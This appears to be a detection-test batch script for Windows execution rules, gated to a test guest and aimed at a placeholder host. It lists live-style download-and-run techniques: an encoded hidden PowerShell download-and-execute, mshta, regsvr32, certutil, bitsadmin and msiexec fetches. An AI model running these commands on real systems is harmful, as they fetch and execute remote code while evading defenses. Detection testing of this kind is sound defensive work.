@echo off
rem Sets off each rule of windows/execution.yml. The programs and addresses that it names do not exist.
if not "%SAMPLE_IN_TEST_GUEST%"=="1" exit /b 99

powershell -nop -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkALgBEAG8AdwBuAGwAbwBhAGQAUwB0AHIAaQBuAGcAKAAnAGgAdAB0AHAAOgAvAC8AcwB0AGEAZwBlAC4AdABlAHMAdAAvAGEALgBwAHMAMQAnACkA
mshta http://stage.test/a.hta
regsvr32 /s /n /u /i:http://stage.test/a.sct absent-scrobj.dll
rundll32 javascript:absent,RunHTMLApplication
msiexec /qn /i http://stage.test/a.msi
certutil -urlcache -f http://stage.test/a.exe a.exe
certutil -decode a.txt a.exe
bitsadmin /transfer job http://stage.test/a.exe C:\a.exe
wmic process call create absent.exe
echo CreateObject("WScript.Shell").Run "cmd /c exit", 0, True>shell.vbs
cscript //nologo shell.vbs
